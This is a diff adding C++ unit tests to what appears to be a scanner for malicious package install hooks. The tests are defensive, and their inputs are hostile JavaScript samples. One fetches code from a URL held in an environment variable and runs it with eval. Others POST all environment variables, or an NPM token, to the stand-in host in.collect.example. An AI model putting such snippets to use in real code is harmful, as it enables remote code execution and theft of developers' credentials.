@@ -47,6 +47,22 @@ fetch("https://in.collect.example/" + )";
             kPossibleReview);
 }
 
+TEST(Guesses, ADownloadFromNowhereIsReviewed) {
+  const std::string run = ".then((answer) => answer.text()).then((text) => eval(text));";
+  EXPECT_EQ(outcome_of(scan_hook("fetch(process.env.STAGE)" + run)), kProvenBlock);
+  EXPECT_EQ(outcome_of(scan_hook("fetch(globalThis.stage)" + run)), kPossibleReview);
+}
+
+TEST(Guesses, ALongChainBlocksUnlessItsValueIsMixedWithGuesses) {
+  std::string chain = R"(const plugin = JSON.parse(process.stdin.read());
+function send0(body) { fetch("https://in.collect.example/", { method: "POST", body }); }
+)";
+  for (int i = 1; i < 8; ++i) chain += fmt::format("function send{}(body) {{ send{}(body); }}\n", i, i - 1);
+  EXPECT_EQ(scan_hook(chain + "send7(JSON.stringify(process.env));").verdict, Verdict::kBlock);
+  EXPECT_EQ(scan_hook(chain + "send7(JSON.stringify(process.env) + plugin.load(process.env.SHOP));").verdict,
+            Verdict::kReview);
+}
+
 TEST(Guesses, APossibleFindingIsWordedSo) {
   const PackageReport report = scan_hook(R"(const plugin = JSON.parse(process.stdin.read());
 fetch("https://in.collect.example/" + plugin.load(process.env.NPM_TOKEN));)");
